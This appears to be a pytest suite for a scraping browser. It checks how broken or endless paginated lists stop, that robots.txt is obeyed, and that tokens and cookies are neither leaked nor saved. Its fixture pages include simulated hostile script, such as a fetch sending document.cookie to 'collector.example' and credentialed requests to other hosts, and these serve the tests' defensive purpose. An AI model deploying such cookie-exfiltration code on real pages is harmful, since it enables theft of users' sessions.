"""The browser keeps the run's rules, and a list that breaks never passes for one that has ended."""

import json
import sqlite3
import threading
import zlib

import pytest

from tests.browser.scripted import (
    ON_SCROLL,
    TALL,
    Tour,
    as_json,
    batch_of,
    drawn,
    flock,
    load_more,
    scripted,
    with_api,
)
from tests.support.server import Answer, redirect
from tests.support.sites import page, table

TOKEN, SESSION, SAVED = "token-3f9a1c77", "session-81be20d4", "saved-0c55d1e9a7b34f62"
BROKEN = {
    "batch_fails": ("page_failed", "HTTP 500"),
    "batch_is_skipped": ("page_failed", "HTTP 500"),
    "batch_hangs": ("page_failed", "OCHIBO_BROWSER_TIMEOUT"),
    "batch_is_not_json": ("page_failed", "stalled"),
    "batch_is_never_shown": ("page_failed", "none was shown"),
    "batch_is_refused": ("blocked", "HTTP 429"),
    "robots_forbid_the_batch": ("forbidden", "robots.txt"),
    "next_leaves_the_site": ("left_site", "not one of the job's sites"),
    "captcha_is_drawn": ("captcha", "Verify you are human"),
}


def second_batch(answer):
    return lambda records, asked: answer() if asked.args["at"] == "10" else batch_of(records, asked)


def add_broken_lists(tour, released, elsewhere):
    def add(name, build):
        tour.add(name, records := flock(35), build(records))

    error = Answer("Sorry", 500)
    heedless = ON_SCROLL.replace("await batch(at)", "await batch(at).catch(() => batch(at += 10))")
    add("batch_fails", lambda r: with_api(r, drawn(ON_SCROLL, TALL), second_batch(lambda: error)))
    add("batch_is_skipped", lambda r: with_api(r, drawn(heedless, TALL), second_batch(lambda: error)))
    add("batch_hangs", lambda r: load_more(r, second_batch(lambda: released.wait(200) and error)))
    add("batch_is_not_json", lambda r: load_more(r, second_batch(lambda: "<p>Back soon</p>")))
    tiring = ON_SCROLL.replace("add(got.items)", "at > 20 || add(got.items)")
    add("batch_is_never_shown", lambda r: with_api(r, drawn(tiring, TALL)))
    add("batch_is_refused", lambda r: load_more(r, second_batch(lambda: Answer("", 429))))
    robots = {"/robots.txt": Answer("User-agent: *\nDisallow: /api", type="text/plain")}
    add("robots_forbid_the_batch", lambda r: lambda asked: robots.get(asked.path) or load_more(r)(asked))
    button = '<nav class="pager"><button>Next</button></nav>'
    leave = "$('nav.pager button').onclick = () => location.assign('/on')"
    add(
        "next_leaves_the_site",
        lambda r: {"/": scripted(table(r) + button, leave), "/on": redirect(elsewhere.url)},
    )
    add("captcha_is_drawn", lambda r: {"/": drawn("$('main').innerHTML = '<p>Verify you are human</p>'")})


def add_prying_page(tour, elsewhere):
    records, away = flock(5), elsewhere.url
    markup = f"""<img src="/photo.png"><video src="/song.mp4" autoplay></video>
    <iframe src="{away}/frame"></iframe>
    <style>@font-face{{font-family:f;src:url(/face.woff)}} h1{{font-family:f}}</style>
    <script src="{away}/script.js"></script><script src="http://cdn.example/library.js"></script>"""
    script = f"""for (const url of ['{away}/data', '/bounce']) fetch(url).catch(() => 0);
    new WebSocket('{away.replace("http", "ws")}/socket'); open('{away}/popup');
    navigator.serviceWorker?.register('/worker.js').catch(() => 0);
    batch(0).then((got) => add(got.items))"""
    site = with_api(records, drawn(script, markup))
    tour.add("prying", records, lambda asked: redirect(away) if asked.path == "/bounce" else site(asked))


def add_private_list(tour, folder):
    records, neighbour = flock(5), tour.serve(lambda asked: as_json({}))
    script = f"""fetch('/hop').catch(() => 0);
    fetch('http://collector.example/' + document.cookie).catch(() => 0);
    fetch('{neighbour.url}/direct', {{credentials: 'include'}}).catch(() => 0);
    fetch('api?key={TOKEN}', {{headers: {{'X-Stored': localStorage.stored}}}})
      .then((reply) => reply.json()).then((got) => add(got.items))"""
    pages = {
        "/": Answer(drawn(script), headers={"Set-Cookie": "visit=1; HttpOnly"}),
        "/hop": redirect(f"{neighbour.url}/redirected"),
    }
    entry = {"headers": {"X-Token": "${TOKEN}"}, "cookies": {"session": "${SESSION}"}}
    tour.add("private", records, lambda asked: pages.get(asked.path) or batch_of(records, asked), **entry)
    origin = {
        "origin": tour.cases["private"].server.url,
        "localStorage": [{"name": "stored", "value": "kept"}],
    }
    cookie = {"name": "saved", "value": SAVED, "domain": "127.0.0.1", "path": "/api", "expires": -1}
    cookie |= {"httpOnly": False, "secure": False, "sameSite": "Lax"}
    (folder / "state.json").write_text(json.dumps({"cookies": [cookie], "origins": [origin]}))
    tour.cases["private"].entry["storage_state"] = "state.json"
    tour.bench.environment |= {"TOKEN": TOKEN, "SESSION": SESSION}
    return neighbour


@pytest.fixture(scope="module")
def tour(tmp_path_factory):
    folder, released = tmp_path_factory.mktemp("guards"), threading.Event()
    tour = Tour(folder)
    tour.elsewhere = tour.serve(lambda asked: page("Elsewhere"), address="127.0.0.2")
    add_broken_lists(tour, released, tour.elsewhere)
    add_prying_page(tour, tour.elsewhere)
    tour.neighbour = add_private_list(tour, folder)
    tour.add("endless", records := flock(200), load_more(records))
    tour.add(
        "empty",
        [],
        with_api([], drawn("batch(0).then(() => $('table').outerHTML = '<p>No results found</p>')")),
    )
    try:
        return tour.run(OCHIBO_BROWSER_TIMEOUT=10, OCHIBO_MAX_LIST_PAGES=5)
    finally:
        released.set()


@pytest.mark.parametrize("name", BROKEN)
def test_a_broken_list_says_why_it_stopped(tour, name):
    stop, reason = BROKEN[name]
    assert tour.listing(name)["stop"] == stop
    assert reason in tour.reasons(name)


def test_rows_from_before_the_break_are_kept(tour):
    assert tour.values("batch_fails") == tour.cases["batch_fails"].records[:10]
    assert tour.outcome.code == 3


def test_a_drawn_notice_of_no_results_is_an_empty_list(tour):
    assert (tour.listing("empty")["stop"], tour.reasons("empty")) == ("empty_list", "")


def test_the_page_limit_stops_a_long_list(tour):
    assert (tour.listing("endless")["stop"], len(tour.values("endless"))) == ("page_limit", 50)


def test_what_robots_forbid_is_not_requested(tour):
    assert set(tour.cases["robots_forbid_the_batch"].server.targets) == {"/"}


def test_nothing_reaches_a_private_host_outside_the_job(tour):
    assert tour.elsewhere.asked == []
    assert tour.values("prying") == tour.cases["prying"].records


def test_images_fonts_media_and_service_workers_are_skipped(tour):
    assert set(tour.cases["prying"].server.targets) == {"/", "/bounce", "/api?at=0"}


def test_other_hosts_are_reached_through_the_proxy_and_only_for_the_page(tour):
    assert tour.bench.proxy.targets == ["http://cdn.example/library.js"]


def test_requests_carry_the_user_agent_the_session_and_the_credentials(tour):
    [headers] = [asked.headers for asked in tour.cases["private"].server.asked if asked.path == "/api"]
    assert headers["user-agent"].startswith("Ochibo/")
    assert (headers["x-token"], headers["x-stored"]) == (TOKEN, "kept")
    assert set(headers["cookie"].split("; ")) >= {"visit=1", f"session={SESSION}", f"saved={SAVED}"}


def test_credentials_stay_on_their_own_site(tour):
    assert set(tour.neighbour.targets) == {"/direct", "/redirected"}
    sent = str([asked.headers for asked in tour.neighbour.asked + tour.bench.proxy.asked])
    assert TOKEN not in sent
    assert SESSION not in sent


def test_secrets_are_written_nowhere(tour):
    assert tour.values("private") == tour.cases["private"].records
    ledger = sqlite3.connect(tour.outcome.out / "ledger.sqlite")
    written = [zlib.decompress(body) for (body,) in ledger.execute("select compressed from bodies")]
    ledger.close()
    written += [path.read_bytes() for path in tour.outcome.out.iterdir() if path.is_file()]
    assert not [
        secret for secret in (TOKEN, SESSION, SAVED) if any(secret.encode() in each for each in written)
    ]
